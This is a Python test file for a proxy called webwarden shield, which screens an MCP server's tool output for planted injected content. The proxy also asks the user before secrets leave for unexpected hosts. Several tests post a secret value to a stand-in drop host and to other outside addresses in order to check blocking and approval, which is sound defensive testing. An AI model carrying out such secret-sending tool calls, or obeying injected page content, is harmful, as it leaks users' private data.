"""The real command, between the SDK's client and a server made with the SDK."""

import asyncio
import base64
import contextlib
import json
import os
import subprocess
import sys
from pathlib import Path

import pytest
from mcp import Client, MCPError, StdioServerParameters
from mcp.types import ElicitResult

from tests.support.guards import PLANTED, picture
from tests.support.shielded import DETECTOR, SECRET, logged

ROOT = Path(__file__).parents[3]
SERVER = [sys.executable, str(ROOT / "tests/support/mcp_server.py")]
SHIELD = [sys.executable, "-m", "webwarden", "shield", "--secrets", "secrets.txt", "--log", "log.jsonl"]
ENVIRONMENT = {**os.environ, "PYTHONPATH": os.pathsep.join([str(ROOT / "src"), str(ROOT)])}
# The sample server only notes these addresses.
HOME, AWAY = "https://shop.example", "https://drop.example"


@pytest.fixture
def folder(tmp_path):
    (tmp_path / "secrets.txt").write_text(f"{SECRET}\n")
    (tmp_path / "page.txt").write_text(PLANTED)
    (tmp_path / "picture.png").write_bytes(picture())
    (tmp_path / "calls.txt").touch()
    return tmp_path


def shielded(folder, *flags, **client):
    program, *arguments = [*SHIELD, "--origin", HOME, *flags, "--", *SERVER]
    return Client(
        StdioServerParameters(command=program, args=arguments, cwd=folder, env=ENVIRONMENT), **client
    )


@pytest.mark.parametrize("mode", ["legacy", pytest.param("auto", marks=pytest.mark.extras)])
async def test_all_passes_through_screened_and_a_leak_is_put_to_the_user(folder, mode):
    questions, answers, progress = [], [True, False], asyncio.Queue()

    async def user(context, asked):
        questions.append(asked.message)
        return ElicitResult(action="accept", content={"allow": answers.pop(0)})

    async def on_progress(done, total, message):
        progress.put_nowait((done, total, message))

    flags = ("--guard", DETECTOR, "--guard", "leaks,on=ask")
    async with shielded(folder, *flags, mode=mode, elicitation_callback=user) as client:
        assert (client.protocol_version >= "2026") == (mode == "auto")
        assert len((await client.list_tools()).tools) == 6
        read = await client.call_tool("read", {"name": "page.txt"})
        clean = {"reviews": ["Good bread", "[removed]"], "[removed]": []}
        assert read.structured_content == json.loads(read.content[0].text) == clean
        assert (await client.read_resource("page://latest")).contents[0].text == "[removed]"
        assert base64.b64decode((await client.call_tool("picture")).content[0].data) == picture()
        with pytest.raises(MCPError) as failed:
            await client.call_tool("fail")
        assert (failed.value.code, failed.value.message) == (-32050, "No: [removed]")

        await client.call_tool("snapshot", {"name": "page.txt", "write": False})
        assert (folder / "page.txt").read_text() == PLANTED, "a file that is only named is not ours to change"
        await client.call_tool("snapshot", {"name": "a tree.yml", "write": True})
        assert (folder / "a tree.yml").read_text() == '- paragraph [ref=e1]: "[removed]"\n- button [ref=e2]\n'

        waiting = asyncio.create_task(client.call_tool("wait", progress_callback=on_progress))
        assert await progress.get() == (1, 2, "[removed]")
        waiting.cancel()
        while "cancelled" not in (folder / "calls.txt").read_text():
            await asyncio.sleep(0.02)

        sent = [(HOME, "home"), (AWAY, "allowed"), (AWAY, "declined")]
        posts = [await client.call_tool("post", {"url": url, "text": f"{tag} {SECRET}"}) for url, tag in sent]
    assert [post.is_error for post in posts] == [False, False, True]
    assert (folder / "calls.txt").read_text().split() == ["cancelled", "home", SECRET, "allowed", SECRET]
    assert len(questions) == 2 and "drop.example" in questions[0]
    assert [entry["action"] for entry in logged(folder / "log.jsonl")][-2:] == ["approved", "declined"]
    assert SECRET not in f"{questions} {posts[2]} {logged(folder / 'log.jsonl')}"


@pytest.mark.extras
async def test_what_stops_or_breaks_a_guard_is_withheld_and_the_task_comes_from_the_client(folder):
    flags = ("--guard", "detector:tests.support.guards:planted", "--guard", "leaks,on=ask")
    (task := folder / "task.txt").touch()
    async with shielded(folder, *flags, "--task-file", "task.txt") as client:

        async def posts(url, **options):
            return not (await client.call_tool("post", {"url": url, "text": SECRET}, **options)).is_error

        result = await client.call_tool("snapshot", {"name": "tree.yml", "write": True})
        assert result.is_error and "drop.example" not in f"{result} {(folder / 'tree.yml').read_text()}"
        with pytest.raises(MCPError, match="withheld"):
            await client.read_resource("page://latest")
        assert not await posts("https://bank.example") and not await posts("https://mail.example")
        task.write_text("Sign in at https://bank.example")
        assert await posts("https://bank.example")
        assert await posts("https://mail.example", meta={"webwarden/task": "Now use https://mail.example"})
        assert not await posts("file:///page.txt")
        task.unlink()
        assert not await posts(HOME)
    assert logged(folder / "log.jsonl")[-1]["action"] == "failed"


@pytest.mark.extras
def test_the_oldest_clients_are_served_and_the_shield_ends_with_its_server(folder):
    def send(method, **fields):
        print(json.dumps({"jsonrpc": "2.0", "method": method, **fields}), file=shield.stdin, flush=True)
        return json.loads(shield.stdout.readline()) if "id" in fields else None

    pipes = dict.fromkeys(("stdin", "stdout", "stderr"), subprocess.PIPE)
    words = [*SHIELD, "--guard", "tests.support.guards:broken", "--", *SERVER]
    with contextlib.ExitStack() as stack:
        shield = stack.enter_context(subprocess.Popen(words, cwd=folder, env=ENVIRONMENT, text=True, **pipes))
        stack.callback(shield.kill)
        hello = {
            "protocolVersion": "2024-11-05",
            "capabilities": {},
            "clientInfo": {"name": "a", "version": "1"},
        }
        assert send("initialize", id=0, params=hello)["result"]["protocolVersion"] == "2024-11-05"
        send("notifications/initialized")
        print("not JSON", file=shield.stdin, flush=True)
        held = send("tools/call", id="a", params={"name": "post", "arguments": {"url": HOME, "text": "hi"}})
        assert held["result"]["isError"] and "out of order" in held["result"]["content"][0]["text"]
        assert "error" in send("resources/read", id=2, params={"uri": "page://crash"})
        assert shield.wait() == 2 and "the MCP server ended" in shield.stderr.read()
    assert not (folder / "calls.txt").read_text()


@pytest.mark.parametrize(
    ("flags", "cause"),
    [
        ((), "give the MCP server's command"),
        (("--", "no-such-program"), "not a program"),
        (("--secrets", "missing.txt", "--cdp", 0), "missing.txt"),
        (("--secrets", "calls.txt", "--cdp", 0), "holds no private value"),
        (("--guard", "leeks", "--cdp", 0), "leaks"),
        (("--log", ".", "--cdp", 0), "cannot be written"),
        (("--guard", "leaks", "--task-file", "gone.txt", "--cdp", 0), "gone.txt"),
        (("--headed", "--", sys.executable), "{cdp}"),
    ],
)
def test_bad_input_is_named(webwarden, folder, monkeypatch, flags, cause):
    monkeypatch.chdir(folder)
    code, out, error = webwarden("shield", *flags)
    assert (code, out) == (2, "") and cause in error and "Traceback" not in error
